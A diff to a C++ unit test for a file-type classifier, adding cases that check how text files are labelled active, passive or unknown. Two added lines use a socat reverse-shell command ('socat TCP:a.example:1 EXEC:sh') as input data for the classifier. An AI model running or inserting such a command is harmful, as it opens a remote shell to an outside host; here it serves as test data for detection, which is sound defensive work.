@@ -40,6 +40,9 @@ TEST(Identify, NeverGuessesThatOtherTextIsAScript) {
   EXPECT_EQ(Kind("a.c", "#include <a.h>\nint main() {\n  x=1;\n}\n"), "text unknown");
   EXPECT_EQ(Kind("a", std::string(300, 'Q')), "text unknown");
   EXPECT_EQ(Kind("a.js", "var a = WScript.CreateObject('x');"), "text active");
+  EXPECT_EQ(Kind("a", "socat TCP:a.example:1 EXEC:sh\n"), "text unknown");
+  EXPECT_EQ(Kind("a.txt", "socat TCP:a.example:1 EXEC:sh\n"), "text unknown");
+  EXPECT_EQ(Kind("a.csv", "name,size\na,1\n"), "text passive");
   EXPECT_EQ(Kind("a.vbs", "MsgBox 1"), "text active");
   EXPECT_EQ(Kind("a", "Dear reader,\nthis is a letter.\n"), "text passive");
   EXPECT_EQ(Kind("a.pdf", "# x\n[Desktop Entry]\nExec=id\n"), "desktop active");
